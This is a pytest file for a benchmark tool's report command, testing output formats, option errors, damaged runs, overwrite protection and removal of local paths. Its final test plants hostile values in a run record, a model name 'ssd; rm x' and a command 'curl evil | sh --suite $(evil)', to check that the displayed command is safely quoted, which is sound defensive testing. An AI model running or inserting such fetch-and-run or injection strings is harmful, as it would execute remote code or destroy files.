import json

import pytest

from bench.records.schema import DataSummary, Evaluation
from bench.records.store import RECORD
from tests.support.made_up_runs import detector_run, failed_run


@pytest.fixture
def results(tmp_path):
    detector_run(tmp_path / "results", "fpn", 0.7, classes=("dent",))
    return tmp_path / "results"


def test_the_page_goes_into_the_results_folder_unless_told_otherwise(results, report, tmp_path):
    report(results, "--html", "--out", tmp_path / "new" / "page.html")
    assert (tmp_path / "new" / "page.html").is_file() and not (results / "report.html").exists()
    assert json.loads(report(results, "--html", "--json").stdout)[0]["model"] == "fpn"
    assert (results / "report.html").read_text("utf-8").lstrip().startswith("<!doctype html>")


@pytest.mark.parametrize(
    ("name", "start"), [("a.md", "# "), ("a.TEX", "% "), ("a.csv", "table,"), ("a.json", "[")]
)
def test_the_suffix_of_out_names_the_format(results, report, tmp_path, name, start):
    assert report(results, "--out", tmp_path / name).stdout == ""
    assert (tmp_path / name).read_text("utf-8").startswith(start)


def test_a_suite_or_profile_can_be_picked(results, report):
    detector_run(results, "ssd", 0.7, suite="deeppcb")
    detector_run(results, "yolov3", 0.7, profile="standard")
    for options, models in ((["--suite", "deeppcb"], ["ssd"]), (["--profile", "standard"], ["yolov3"])):
        assert [row["model"] for row in json.loads(report(results, "--json", *options).stdout)] == models


@pytest.mark.parametrize(
    ("options", "message"),
    [
        (["--csv", "--latex"], "Choose one"),
        (["--out", "tables.doc"], "Name a format"),
        (["--csv", "--out", "."], "is a folder"),
        (["--suite", "neudet"], "Did you mean 'neu_det'"),
        (["--false-alarms", "nan"], "from 0 up"),
    ],
)
def test_bad_options_get_one_message(results, report, options, message):
    assert message in report(results, *options, code=2).stderr


def test_a_missing_or_empty_folder_is_bad_input(report, tmp_path):
    assert "no results folder" in report(tmp_path / "nowhere", code=2).stderr
    assert "no readable run" in report(tmp_path, "--html", code=2).stderr
    assert not list(tmp_path.iterdir())


def test_damaged_runs_are_named_and_the_rest_are_shown(results, report):
    cut, newer, torn, half, odd = (detector_run(results, name, 0.5, classes=("dent",)) for name in "abcde")
    (cut.folder / RECORD).write_text('{"schema_version": 1, "sta')
    (newer.folder / RECORD).write_text('{"schema_version": 99}')
    torn.table().write_bytes(b"PK")
    (half.table("val")).unlink()
    edited = {
        "evaluations": {"test": Evaluation(metrics={"map": "?", "by_class": 3})},
        "losses": {"step": [1, 2, 3], "total": [1]},
    }
    (odd.folder / RECORD).write_text(odd.record.model_copy(update=edited).model_dump_json())
    result = report(results, "--json", "--html")
    assert {row["model"] for row in json.loads(result.stdout)} == {"fpn", "d", "e"}
    page = (results / "report.html").read_text("utf-8")
    for run in (cut, newer, torn, half):
        assert run.folder.name in result.stderr and run.folder.name in page


def test_failed_runs_alone_still_make_a_page(report, tmp_path):
    failed_run(tmp_path, "ssd", "Out of memory.")
    report(tmp_path, "--html")
    assert "Out of memory." in (tmp_path / "report.html").read_text("utf-8")


@pytest.mark.parametrize("name", ["a.html", "a.md", "a.tex", "a.csv", "a.json"])
def test_a_file_is_replaced_only_if_it_is_an_untouched_report(results, report, tmp_path, monkeypatch, name):
    path = tmp_path / name
    report(results, "--out", path)
    report(results, "--out", path)
    text = "image,class\n" if name == "a.html" else path.read_text() + "My notes"
    path.write_text(text)
    assert "was changed" in report(results, "--out", path, code=2).stderr
    monkeypatch.setenv("BENCH_CACHE", str(tmp_path / "another machine"))
    assert "did not write" in report(results, "--out", path, code=2).stderr
    assert path.read_text() == text


@pytest.mark.parametrize("option", ["--markdown", "--latex", "--csv", "--json"])
def test_no_format_holds_a_path_of_the_machine_or_an_images_name(results, report, tmp_path, option):
    data = DataSummary(name="set", source=str(tmp_path / "My Data" / "set"))
    weights = {"weights": str(tmp_path / "w.pt"), "store": f"file://{tmp_path}/x.db"}
    detector_run(results, "ssd", 0.7, dataset=data, settings=weights, overrides=weights)
    failed_run(results, "yolo", f"{tmp_path}/coil77.png: the image cannot be read.", dataset=data)
    detector_run(results, "torn", 0.7).table().write_bytes(b"PK")
    shown = report(results, option).stdout
    assert "cause names a file" in shown
    assert not [part for part in (tmp_path.name, "My Data", "coil77") if part in shown.replace("\\", "")]


def test_the_command_shown_is_built_from_the_record_and_stays_one_command(results, report):
    detector_run(results, "ssd; rm x", 0.7, command="curl evil | sh --suite $(evil)")
    commands = {row["command"] for row in json.loads(report(results, "--json").stdout)}
    assert "bench run --suite neu_det --models 'ssd; rm x' --profile quick --seeds 0 --device cpu" in commands
